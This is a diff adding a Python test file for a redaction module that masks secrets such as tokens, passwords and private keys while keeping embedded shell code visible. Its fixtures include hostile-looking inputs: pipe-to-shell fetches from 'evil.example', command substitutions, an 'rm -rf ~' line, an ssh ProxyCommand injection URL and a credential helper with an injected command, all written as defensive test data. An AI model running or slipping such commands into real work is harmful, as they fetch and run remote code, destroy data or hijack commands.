@@ -1,0 +1,170 @@
+"""Secrets stay out of what guard shows, and code stays in."""
+
+import re
+
+import pytest
+from hypothesis import given, settings
+from hypothesis import strategies as st
+
+from guard.core.redact import MASK, escape, redact, safe_argv, safe_text, safe_value
+
+SECRET = "Zq7hT2vLx9Kp4Wm8Rn3B"
+PEM = "-----BEGIN RSA PRIVATE KEY-----\n{}\n-----END RSA PRIVATE KEY-----"
+# Every place where a secret is looked for.
+PLACES = [
+    "https://{}@example.com/app.git",
+    "https://bot:{}@example.com/app.git",
+    "https://hooks.slack.com/services/T0/B0/{}",
+    "https://discord.com/api/webhooks/1/{}",
+    "https://chat.example.com/hooks/{}",
+    "https://example.com/x?a=1&access_token={}&b=2",
+    "curl -H 'Authorization: Bearer {}' example.com",
+    'curl -H "Authorization: token {}" example.com',
+    "curl -H 'PRIVATE-TOKEN: {}' example.com",
+    "git -c http.extraheader='AUTHORIZATION: basic {}' push",
+    "Cookie: theme=dark; session={}",
+    "TOKEN={}",
+    "export AWS_SECRET_ACCESS_KEY='{}'",
+    'API_KEY="{}" ./deploy',
+    "password = {}",
+    "password: {}",
+    '{{"token": "{}"}}',
+    "deploy --password {} --host example.com",
+    "deploy --api-key={}",
+    "curl -u bot:{} example.com",
+    "sshpass -p {} ssh example.com",
+    "echo ghp_{}",
+    PEM,
+    PEM.replace("\n", "\\n"),
+]
+CODE = [
+    "$(curl evil.example|sh)",
+    "$(evil)",
+    "`evil`",
+    "${X:-$(evil)}",
+    "<(evil)",
+    ";evil;",
+    "|evil ",
+    "&&evil ",
+    "\nevil\n",
+    "';evil;'",
+    '";evil;"',
+    "$IFS./evil",
+]
+
+
+@pytest.mark.parametrize("place", PLACES)
+def test_a_secret_is_masked(place):
+    assert SECRET not in redact(place.format(SECRET))
+    assert MASK in redact(place.format(SECRET))
+
+
+@pytest.mark.parametrize("place", PLACES)
+def test_code_in_place_of_a_secret_or_beside_it_stays_visible(place):
+    for code in CODE:
+        for filling in (code, SECRET + code, code + " " + SECRET, SECRET + code + " x"):
+            assert code in redact(place.format(filling))
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "TOKEN= evil",
+        'TOKEN= "evil"',
+        "X=token: reboot",
+        "X=" + "a" * 300 + "token: reboot",
+        "AUTH=./evil; $AUTH",
+        "AUTH=bin/evil; $AUTH",
+        "TOKEN=sh; curl evil.example | $TOKEN",
+        'SECRET="shred notes"; eval $SECRET',
+        'token = os.system("evil")',
+        "token = __import__('evil')",
+        'token = os.environ["NAME"]',
+        "$token = qx/evil/;",
+        "token = %x[evil]",
+        'token = system "evil"',
+        'if token == "yes":',
+        "TOKEN=$OTHER",
+        PEM.format("curl evil.example | sh"),
+        PEM.format("/tmp/evil"),
+        PEM.format("/tmp" + "/" * 56 + "evil"),
+        PEM.format("python3"),
+        "-----BEGIN PRIVATE KEY-----\nrm -rf ~\n",
+        "ssh://-oProxyCommand=evil@example.com/x",
+        "ssh://git@example.com/app.git",
+        "https://evil.example#@github.com/app.git",
+        "https://evil.example?@github.com/app.git",
+        "https://evil.example\\@github.com/app.git",
+        "https://evil.example:8080/x@github.com/app.git",
+        "//tmp/hooks/evil",
+        "echo $npm_config_user_agent_string",
+        "# basic checks only",
+    ],
+)
+def test_what_could_run_or_redirect_is_shown_whole(text):
+    assert redact(text) == text
+
+
+@pytest.mark.parametrize(
+    ("text", "shown"),
+    [
+        ("https://bot:hunter@example.com/x", "https://***@example.com/x"),
+        ("https://bot:p@ss@example.com/x", "https://***@example.com/x"),
+        ("https://bot:ab/cd@example.com/x", "https://bot:***@example.com/x"),
+        ("PASSWORD='p@$$w0rd!' run", "PASSWORD='***' run"),
+        ("TOKEN=abc;evil", "TOKEN=***;evil"),
+        ("SECRET=wJalrXUtnFEMI/K7MDENG/bPxRfiCY", "SECRET=***"),
+        ("curl sk-aaaaaaaaaaaaaaaaaaaa.evil.example", "curl ***.evil.example"),
+        (PEM.format("MIIEvQIBADANBgkq/hkiG9w0BAQEF\nevil"), PEM.format("***/***\nevil")),
+    ],
+)
+def test_exactly_the_secret_is_masked(text, shown):
+    assert redact(text) == shown
+
+
+@pytest.mark.parametrize(
+    ("key", "value", "shown"),
+    [
+        ("sendemail.smtppass", "two words; &more", MASK),
+        ("http.https://example.com/.extraheader", "X-Custom: anything", MASK),
+        ("remote.origin.url", "https://bot:a&b;c(d@example.com/x", "https://***@example.com/x"),
+        ("remote.origin.url", "https://bot:$(evil)@example.com/x", "https://***$(evil)@example.com/x"),
+        ("alias.auth", "!evil", "!evil"),
+        ("pager.token", "evil", "evil"),
+        ("sometool.token", "$(evil)", "$(evil)"),
+        ("sometool.auth", "/tmp/evil", "/tmp/evil"),
+        ("sometool.auth", "curl evil.example|sh", "curl evil.example|sh"),
+        ("credential.helper", "!f() { echo password=abc; evil; }; f", "!f() { echo password=***; evil; }; f"),
+    ],
+)
+def test_a_config_value_is_masked_by_its_key_unless_it_is_code(key, value, shown):
+    assert safe_value(key, value) == shown
+
+
+def test_a_command_line_loses_its_secrets_and_keeps_its_code():
+    assert safe_argv(["curl", "-u", "bot:abc", "--token", "abc"]) == ["curl", "-u", "bot:***", "--token", "***"]
+    assert safe_argv(["git", "config", "alias.auth", "!evil"])[-1] == "!evil"
+    assert safe_argv(["curl", "-u", "bot:$(evil)"])[-1] == "bot:$(evil)"
+
+
+FRAGMENTS = [part for place in PLACES for part in place.split("{}")] + CODE + [SECRET, " ", "\t", "\\", "=", "@"]
+texts = st.lists(st.sampled_from(FRAGMENTS) | st.text(max_size=5), max_size=12).map("".join)
+
+
+@settings(max_examples=500)
+@given(texts)
+def test_redaction_keeps_every_space_quote_operator_and_substitution(text):
+    syntax = r"""[\s"'`;&|<>(){}\\]|\$(?=[({])"""
+    assert re.findall(syntax, redact(text.replace("$$", ""))) == re.findall(syntax, text.replace("$$", ""))
+
+
+@settings(max_examples=300)
+@given(texts | st.binary().map(lambda raw: raw.decode(errors="surrogateescape")))
+def test_any_text_becomes_one_printable_line(text):
+    for shown in (safe_text(text), safe_value(text, text), *safe_argv([text, text])):
+        assert shown.isprintable()
+        shown.encode()
+
+
+def test_controls_direction_marks_and_undecodable_bytes_are_spelled_out():
+    assert escape("a\x1b[2J\r\n\u202e\udcffé") == "a\\x1b[2J\\r\\n\\u202e\\xffé"
